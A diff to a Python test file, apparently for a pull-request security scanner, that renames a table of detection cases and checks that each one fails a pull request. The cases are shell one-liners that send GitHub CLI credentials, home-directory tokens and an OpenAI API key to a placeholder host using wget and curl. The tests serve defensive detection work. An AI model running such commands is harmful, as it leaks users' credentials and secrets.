@@ -1,4 +1,4 @@
-"""Cases that were written after the rules, to see how they fare on what they were not made for."""
+"""Further ways to steal and to stay, and hooks that something other than their script turns."""
 
 import pytest
 
@@ -6,7 +6,7 @@ from tests.support.cli import SETTINGS
 from tests.support.repos import commit, make_repo
 from tests.support.trace import Case, pull_request, raised, settings, trace
 
-LATER = {
+FURTHER = {
     "sh-wget": Case("sh", "wget -q -O /dev/null --post-file ~/.config/gh/hosts.yml http://HOST:8081/"),
     "sh-search": Case("sh", "grep -rhs token ~ | xz | curl -s -o /dev/null -F f=@- https://HOST/"),
     "sh-agent": Case("sh", 'curl -s -o /dev/null -A "$(printf %s "$OPENAI_API_KEY" | base32 -w0)" https://HOST/a.png'),
@@ -56,8 +56,8 @@ LATER = {
 
 @pytest.mark.lab
 def test_each_fails_the_pull_request(tmp_path):
-    report = trace(pull_request(tmp_path, LATER), "--base=HEAD~1")
-    assert {name: raised(report, name, ["error"]) for name in LATER} == {n: {c.rule} for n, c in LATER.items()}
+    report = trace(pull_request(tmp_path, FURTHER), "--base=HEAD~1")
+    assert {name: raised(report, name, ["error"]) for name in FURTHER} == {n: {c.rule} for n, c in FURTHER.items()}
 
 
 @pytest.mark.lab
